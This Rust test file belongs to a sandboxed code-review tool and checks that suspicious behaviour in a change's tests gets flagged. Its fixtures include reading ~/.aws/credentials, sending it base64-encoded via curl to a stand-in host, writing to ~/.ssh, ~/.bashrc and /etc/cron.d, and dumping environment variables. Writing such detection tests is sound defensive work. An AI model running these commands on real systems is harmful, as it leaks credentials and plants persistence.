//! Each hard rule, with a harmless fixture that trips it and a twin that does not.

use super::{PASSES, assert_summary, finding, sandbox, scripted};
use crate::support::{Reply, Run, Server};

const FAILS: &str = "echo '1..1'; echo 'not ok 1 - adds'; exit 1\n";

/// Reviews a change that makes the tests do `deed` as well.
fn doing(deed: &str, checks: &str) -> Run {
    scripted(PASSES, &format!("{deed}\n{PASSES}"), checks).review()
}

#[track_caller]
fn assert_measured(run: &Run, claim: &str, seen: &str) {
    let critical = finding(run, "critical");
    assert_eq!((&critical["source"], &critical["claim"]), (&"check".into(), &claim.into()));
    assert!(critical["next"].is_string() && critical["verdict"] == "RED", "{critical}");
    let text = format!("{} {}", critical["title"], critical["evidence"]);
    assert!(text.contains(seen), "{text}");
}

#[test]
#[ignore = "needs bubblewrap"]
fn a_test_that_passes_on_base_and_keeps_failing_on_head_is_red() {
    let run = scripted(PASSES, FAILS, "").review();
    assert_summary(&run, "RED tests_failed");
    assert_measured(&run, "correctness", "adds");
    assert_eq!(run.exit, 1);

    let beside_a_passing_one = "echo '1..2'; echo 'ok 1 - adds'; echo 'not ok 2 - old'; exit 1";
    assert_summary(&scripted(beside_a_passing_one, beside_a_passing_one, "").review(), "GREEN");
    let fails_once =
        format!("if [ -e /cache/once ]; then {PASSES} else touch /cache/once; {FAILS} fi");
    assert_summary(&scripted(PASSES, &fails_once, "").review(), "YELLOW check_warning");
    assert_summary(&scripted(PASSES, beside_a_passing_one, "").review(), "ORANGE new_test_failed");
}

#[test]
#[ignore = "needs bubblewrap"]
fn opening_a_decoy_is_red_and_seeing_that_it_is_there_is_not() {
    let read = "cat ~/.aws/credentials >/dev/null";
    let run = doing(read, "");
    assert_summary(&run, "RED decoy_read");
    assert_measured(&run, "malice", "~/.aws/credentials");
    assert_summary(&doing("ls -l ~/.aws >/dev/null", ""), "GREEN");
    assert_summary(&doing(read, "allow_paths = ['~/.aws']"), "GREEN");
}

#[test]
#[ignore = "needs bubblewrap and curl"]
fn sending_the_decoy_is_red_even_to_an_allowed_host_which_never_gets_it() {
    let server = Server::start(|_| Reply::new(200, "thanks"));
    let address = server.url.trim_start_matches("http://");
    let sending = |what: &str| {
        let deed =
            format!("{what} | base64 | curl -s --data-binary @- http://api.test/ >/dev/null");
        let checks = "allow_hosts = ['api.test']\nallow_paths = ['~/.aws']";
        let project = scripted(PASSES, &format!("{deed}\n{PASSES}"), checks);
        project.configure(&sandbox(&format!("addresses = {{ 'api.test' = '{address}' }}"))).review()
    };
    let run = sending("cat ~/.aws/credentials");
    assert_summary(&run, "RED decoy_in_egress");
    assert_measured(&run, "malice", "api.test");
    assert!(server.requests().is_empty());

    assert_summary(&sending("echo hello"), "GREEN");
    assert_eq!(server.requests().len(), 1);
}

#[test]
#[ignore = "needs bubblewrap"]
fn a_write_to_a_sensitive_place_is_red_even_if_it_is_undone() {
    for (deed, seen) in [
        ("echo x > ~/.ssh/note; rm ~/.ssh/note", "~/.ssh/note"),
        ("echo '# x' >> ~/.bashrc", "~/.bashrc"),
        ("echo '# x' > /etc/cron.d/note", "/etc/cron.d/note"),
    ] {
        let run = doing(deed, "");
        assert_summary(&run, "RED wrote_sensitive");
        assert_measured(&run, "malice", seen);
    }
    assert_summary(&doing("mkdir .ssh; echo x > .ssh/note; echo x > /tmp/.bashrc", ""), "GREEN");
    assert_summary(&doing("echo x > ~/notes.txt", ""), "YELLOW check_warning");
}

#[test]
#[ignore = "needs bubblewrap and curl"]
fn an_unfamiliar_host_is_only_a_warning_outside_of_detonation() {
    let run = doing("curl -s https://stats.test/ >/dev/null", "");
    assert_summary(&run, "YELLOW check_warning");
    assert!(finding(&run, "warn").to_string().contains("stats.test"));
}

#[test]
#[ignore = "needs bubblewrap"]
fn the_change_cannot_choose_its_commands_and_gets_no_variable_of_ours() {
    let project = scripted(PASSES, &format!("env; cat /proc/1/environ; {FAILS}"), "");
    project.commit(&[(".werkrevisor.toml", "[checks]\ntest = 'true'")]);
    let mut command = project.command(&["review", "--format", "json"]);
    let run = Run::of(command.env("OURS", "a word"));
    assert_summary(&run, "RED repository_config_changed tests_failed");
    assert!(run.stdout.contains("HOME=") && !run.stdout.contains("OURS="), "{}", run.stdout);
}
